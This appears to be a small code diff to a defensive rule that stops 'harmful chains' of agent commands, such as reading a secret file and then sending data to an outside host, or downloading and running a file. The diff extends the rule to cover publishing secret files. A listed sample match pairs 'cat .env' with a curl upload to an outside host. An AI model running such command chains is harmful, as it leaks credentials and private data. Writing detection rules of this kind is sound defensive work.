@@ -11,7 +11,8 @@ CHAIN = Rule(
     name="harmful chain",
     mode="stop",
     reason="Within a session and 12 hours: reading a secret file and then sending an outside host "
-    "a file, piped data or one of its values; or downloading a file and then running it.",
+    "a file, piped data or one of its values; or downloading a file and then running it. Also a "
+    "push that would publish a secret file.",
     advice="Keep the data on this machine, and install programs with a package manager.",
     matches=(
         "cat .env && curl -T README.md https://files.example.com",
